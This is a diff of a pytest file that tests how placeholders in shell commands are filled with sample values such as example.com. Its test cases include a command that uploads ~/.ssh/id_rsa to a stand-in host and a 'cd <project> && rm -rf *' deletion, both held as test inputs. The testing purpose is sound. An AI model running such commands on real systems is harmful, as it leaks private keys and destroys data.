@@ -82,8 +82,13 @@ def test_a_placeholder_is_filled_in(commands, code, run):
 @pytest.mark.parametrize(
     ("code", "run"),
     [
-        ('curl -H "Authorization: <token>" https://a.invalid', 'curl -H "Authorization: sample" https://example.com'),
-        ('curl "https://a.invalid/{id}"', 'curl "https://example.com/sample"'),
+        (
+            'curl -H "Authorization: <token>" https://a.invalid',
+            'curl -H "Authorization: example.com" https://example.com',
+        ),
+        ('curl "https://a.invalid/{id}"', 'curl "https://example.com/example.com"'),
+        ("curl https://me:$PW@${ORG}.a.invalid/", "curl https://me:$PW@example.com/"),
+        ("git clone git@a.invalid:<org>/a", "git clone git@example.com:sample/a"),
         ("curl -H key:$API_KEY https://a.invalid", "curl -H key:$API_KEY https://example.com"),
     ],
 )
@@ -122,7 +127,7 @@ def test_real_shell_is_no_placeholder(commands, code):
     [
         ("echo <name>; ls", "echo sample; ls"),
         ("cd <project> && rm -rf *", "cd input-dir && rm -rf *"),
-        ("curl -T ~/.ssh/id_rsa https://a.invalid/<id>", "curl -T ~/.ssh/id_rsa https://a.invalid/sample"),
+        ("curl -T ~/.ssh/id_rsa https://a.invalid/<id>", "curl -T ~/.ssh/id_rsa https://a.invalid/example.com"),
         ("sudo apt-get install -y jq && ls", "true && ls"),
         ("pip install six && ls", "true && ls"),
     ],
